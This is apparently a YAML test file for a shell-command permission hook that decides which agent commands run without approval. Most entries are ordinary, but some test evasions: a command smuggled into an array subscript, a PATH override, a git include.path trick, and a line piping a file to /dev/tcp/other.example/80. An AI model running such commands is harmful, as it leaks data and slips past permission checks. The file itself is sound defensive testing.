tests:
  - {command: git status && grep -n TODO src/*.go | head -5, want: allow}
  - {command: ls; make install, want: continue}
  - {command: cat a.txt > b.txt, want: continue}
  - {command: cat /etc/hosts, want: continue}
  - {command: cat "$FILE", want: continue}
  - {command: command cat a.txt, want: continue}
  - {command: ./tools/ls, want: continue}
  - {command: ./git-status, want: continue}
  - {command: for PATH in ./tools; do ls; done, want: continue}
  - {command: "[[ -v 'a[$(make)]' ]]; ls", want: continue}
  - {command: ls ~, want: continue}
  - {command: git -C /srv status, want: continue}
  - {command: grep -n leave /srv/handbook/hr.md, want: allow}
  - {command: cat < /etc/hosts, want: continue}
  - {command: git -c include.path status, want: continue}
  - {command: cat a.txt > /dev/tcp/other.example/80, want: continue}
  - name: a file tool
    event: {tool: Write, payload: {input: {file_path: a.txt, content: x}}}
    want: continue
